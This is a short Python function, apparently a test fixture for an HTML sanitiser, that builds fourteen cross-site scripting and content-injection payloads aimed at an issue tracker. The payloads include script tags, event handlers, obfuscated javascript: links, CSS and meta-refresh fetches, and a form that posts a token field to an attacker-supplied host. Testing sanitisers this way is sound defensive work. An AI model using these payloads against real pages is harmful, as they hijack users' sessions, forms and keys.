"""What a stranger might put into an issue to run a script, fetch from `host`, or take over the page's keys and forms."""


def hostile_markup(host):
    run = "window.ran=1"
    return [
        f"<script>{run}</script><script src={host}/script></script>",
        f'<img src={host}/img onerror="{run}"><img/src={host}/slash><image src={host}/image>',
        f'![a]({host}/markdown "b") [![a]({host}/badge)]({host}/link)',
        f'<picture><source srcset="{host}/source"><img src=x></picture><video poster={host}/poster src=x autoplay></video>',
        f'<svg onload="{run}"><image href="{host}/svg"/></svg><math><mtext><table><mglyph><style><img src=x onerror={run}>',
        f'<style>@import "{host}/css";</style><div style="background:url({host}/style)">a</div>',
        f'<link rel=stylesheet href={host}/link><meta http-equiv=refresh content="0;{host}/meta"><base href={host}>',
        f"<iframe src={host}/frame></iframe><object data={host}/object></object><embed src={host}/embed>",
        f'<table background="{host}/table"><tr><td>a</td></tr></table><a ping={host}/ping href={host}>a</a>',
        f'[a](javascript:{run}) <a href="jAva&#09;script:{run}">b</a> <a href="data:text/html,x">c</a> ![d](javascript:{run})',
        f'<details open ontoggle="{run}" data-source="{host}/peek" class="menu"><summary aria-keyshortcuts="f">a</summary></details>',
        f'<form action={host}/form id=reply><input autofocus onfocus="{run}" name=token><button>Go</button></form>',
        f'</div></section></article><p id="offline" class="notice" data-cite="x" data-live>a</p><a title="<img src={host}/in>">b</a>',
        f"""<img alt='"><script>{run}</script>' src='x" onclick="{run}'><img src="javascript:{run}">""",
    ]
